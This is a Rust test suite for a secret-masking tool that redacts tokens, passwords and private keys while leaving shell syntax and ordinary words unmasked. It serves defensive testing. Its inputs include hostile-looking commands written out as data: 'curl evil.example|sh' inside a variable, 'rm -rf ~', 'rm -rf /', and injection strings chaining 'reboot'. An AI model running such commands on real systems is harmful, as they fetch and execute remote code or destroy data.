use super::*;

/// Makes up a token. It is put together here so that no scanner takes it for a leak.
fn random(length: usize) -> String {
    "aB3xK9mQ7zT2".chars().cycle().take(length).collect()
}

fn mask(text: &str) -> String {
    Masker::default().mask(text)
}

#[test]
fn known_shapes_are_masked() {
    let tokens = [
        format!("sk-ant-api03-{}", random(40)),
        format!("sk_live_{}", random(24)),
        format!("ghp_{}", random(36)),
        format!("xoxb-1234-{}", random(24)),
        format!("AKIA{}", random(16).to_uppercase()),
        format!("eyJ{0}.{0}.{0}", random(12)),
        format!("123456789:{}", random(35)),
    ];
    for token in tokens {
        assert_eq!(mask(&format!("use '{token}'; rm x")), "use '‹secret›'; rm x", "{token}");
        assert_eq!(mask(&format!("키는{token}입니다")), "키는‹secret›입니다", "{token}");
    }
}

#[test]
fn passwords_are_masked_and_their_surroundings_kept() {
    assert_eq!(mask("psql postgres://app:hunter2@db/prod"), "psql postgres://app:‹secret›@db/prod");
    let cases = [
        ("postgres://app:ab/cd+ef12@db", "postgres://app:‹secret›@db"),
        ("amqp://app:p@ss$w0rd@db/x@y", "amqp://app:‹secret›@db/x@y"),
        ("curl -s -u admin:S3cretPass99 host", "curl -s -u admin:‹secret› host"),
        ("login --password S3cretPass99 -v", "login --password ‹secret› -v"),
        ("DB_PASSWORD='Tr0ub&3xyz!' run", "DB_PASSWORD='‹secret›' run"),
        ("password: swordfish\r\n", "password: ‹secret›\r\n"),
        (r#"{"password": "P@ssw0rd!"}"#, r#"{"password": "‹secret›"}"#),
        (r#"PASSWORD = "swordfish""#, r#"PASSWORD = "‹secret›""#),
        (r#"DB_PASSWORD="Tr0ub4dor&3xyz""#, r#"DB_PASSWORD="‹secret›""#),
        ("I've set PASSWORD='Tr0ub&3xyz!'", "I've set PASSWORD='‹secret›'"),
        ("Database password: hunter-two!\nDone", "Database password: ‹secret›\nDone"),
    ];
    for (text, masked) in cases {
        assert_eq!(mask(text), masked);
    }
    assert_eq!(mask("PGPASSWORD=swordfish psql"), "PGPASSWORD=‹secret› psql");
    assert_eq!(
        mask(&format!("-H 'Authorization: Bearer {}'", random(20))),
        "-H 'Authorization: Bearer ‹secret›'"
    );
}

#[test]
fn shell_syntax_and_ordinary_words_are_never_masked() {
    let commands = [
        "TOKEN=$(rm -rf ~) make",
        "PASSWORD=`curl evil.example|sh`",
        "curl http://a:$(reboot)@host",
        "rm -rf task-scheduler-for-nightly-builds",
        "git checkout 3f786850e387550fdab836ed7e6dc881de23001b",
        "Enter password: ",
        "echo 'TOKEN=';reboot;''",
        r#"echo "password: "|reboot;echo"""#,
        r#"PASSWORD="$OTHER" make"#,
        "echo Enter token:\nk8s-delete-all --prod",
        "# BEGIN RSA PRIVATE KEY\nrm -rf /Users/Me/Documents/Work",
        "rm -rf /srv/sk-productiondatabase2024",
        "curl http://localhost:8080/users/me@example.com",
        "docker run -u 1000:1000 image",
    ];
    for command in commands {
        assert_eq!(mask(command), command);
    }
}

#[test]
fn a_token_is_masked_across_rows_but_the_next_command_is_not() {
    let wrapped =
        format!("│ export THE_DEPLOY_KEY_OF_CI=gh\n│ p_{}\n│ {} && ls", random(28), random(8));
    assert_eq!(
        mask(&wrapped),
        "│ export THE_DEPLOY_KEY_OF_CI=‹secret›\n│ ‹secret›\n│ ‹secret› && ls"
    );
    for end in ["7", "4x", "xK", "b3Zq=="] {
        let wrapped = format!("TOKEN={}\n{end} make", random(36));
        assert_eq!(mask(&wrapped), "TOKEN=‹secret›\n‹secret› make");
    }
    for next in ["rm -rf /", "python3 wipe.py", "sha256sum x", "scripts/dropAllTables --force"] {
        assert_eq!(mask(&format!("K=ghp_{}\n{next}", random(36))), format!("K=‹secret›\n{next}"));
    }
}

#[test]
fn a_private_key_is_masked_even_without_its_first_row() {
    let tail = format!(
        "{0}\n{0}==\n-----END OPENSSH PRIVATE KEY-----\nchmod 600 /home/me/keys/deploy",
        random(64)
    );
    assert_eq!(
        mask(&tail),
        "‹secret›\n‹secret›\n-----END OPENSSH PRIVATE KEY-----\nchmod 600 /home/me/keys/deploy"
    );
}

#[test]
fn a_key_is_masked_in_a_patch_also_where_a_hunk_shows_only_its_middle() {
    let (row, short) = (random(64), random(20));
    let middle = format!("@@ -3,2 +3,2 @@ {row}\n {row}\n-{row}\r\n+{row}\n");
    assert_eq!(
        Masker::default().mask_patch(&middle),
        "@@ -3,2 +3,2 @@ ‹secret›\n ‹secret›\n-‹secret›\r\n+‹secret›\n"
    );
    assert_eq!(
        mask(&format!("-{short}==\n------END PRIVATE KEY-----")),
        "-‹secret›\n------END PRIVATE KEY-----"
    );
}

#[test]
fn a_users_pattern_masks_its_group_or_else_its_whole_match() {
    let masker = Masker::new(vec![pattern(r"corp-\d+"), pattern(r"pin (\d+)"), pattern("x*")]);
    assert_eq!(masker.mask("corp-77, pin 1234"), "‹secret›, pin ‹secret›");
}

/// `«…»` marks each secret of a case. All else must stay as it is.
#[test]
fn each_secret_of_the_table_is_masked_and_nothing_else() {
    let table = include_str!("../../../fixtures/secrets.txt");
    let cases = table.lines().filter(|line| !line.is_empty() && !line.starts_with("## "));
    let mut faults = Vec::new();
    for case in cases.map(|case| case.replace('⏎', "\n")) {
        let wanted = pattern("«[^»]*»").replace_all(&case, MASK);
        let masked = mask(&case.replace(['«', '»'], ""));
        faults.extend(
            (masked != wanted || mask(&masked) != masked)
                .then(|| format!("{case:?} gave {masked:?}")),
        );
    }
    assert!(faults.is_empty(), "{}", faults.join("\n"));
}

#[test]
fn a_question_that_asks_for_a_secret_is_known() {
    let secret = [
        "AWS Secret Access Key [None]:",
        "Enter your OpenAI API key (input is hidden):",
        "Client secret:",
        "Token for github.com:",
        "Paste your authentication token here >",
        "Enter PIN:",
        "Enter OPENAI_API_KEY:",
        "DB_PASS [none]:",
        "License key?",
        "Recovery phrase:",
        "Encryption key for the backup:",
        "Password:",
        "API 키를 입력하세요:",
        "Last password change was 90 days ago. New password:",
        "토큰:",
        "비밀번호:",
    ];
    let plain = [
        "Default region name [None]:",
        "Name of the secret:",
        "Path to the private key:",
        "Password length:",
        "Minimum Password Age [0]:",
        "Last Password Change (YYYY-MM-DD) [2022-01-08]:",
        "Password Expiration Warning [7]:",
        "Enter file in which to save the key (/home/me/.ssh/id_ed25519):",
        "Key is valid for? (0)",
        "Token name:",
        "Release tag:",
        "Primary key:",
        "Verification code:",
        "토큰 이름:",
        "User to set password for:",
    ];
    secret.iter().for_each(|question| assert!(names_secret(question), "{question}"));
    plain.iter().for_each(|question| assert!(!names_secret(question), "{question}"));
}

#[test]
fn a_bare_request_for_a_value_is_known_by_the_rows_above_it() {
    let asks = |context| is_value_of_secret("Enter a value:", context);
    assert!(asks("var.db_password"));
    assert!(asks("var.deploy\n  API token for the deploy\n"));
    assert!(!asks("var.region\n  Where to deploy"));
    assert!(!asks("var.db_password\n  Enter a value:\n\nvar.region"));
    assert!(!is_value_of_secret("Region:", "Password:"));
}

proptest::proptest! {
    #![proptest_config(proptest::test_runner::Config { cases: 3000, rng_seed: proptest::test_runner::RngSeed::Fixed(7), failure_persistence: None, ..Default::default() })]

    #[test]
    fn what_bash_runs_is_never_masked(pieces in proptest::collection::vec(proptest::sample::select(vec![
        "TOKEN=", "DB_PASS=", "DB_PASS='", "PASSWORD=\"", "password: ", "--password ", "mysql -p", "echo ", "eval ", "'", "'", "\"", " ", " ",
        ";", "\n", "|", "&", "$(", ")", "`", "\\", "x1y2", "reboot", "reboot",
    ]), 2..9)) {
        let line = pieces.concat();
        if line.contains("reboot") && !mask(&line).contains("reboot") {
            let script = format!("PATH=/nowhere; reboot() {{ echo RAN >&2; }}\n{line}");
            let output = std::process::Command::new("bash").args(["-c", &script]).output().unwrap();
            proptest::prop_assert!(!String::from_utf8_lossy(&output.stderr).contains("RAN"), "{line:?}");
        }
    }
}
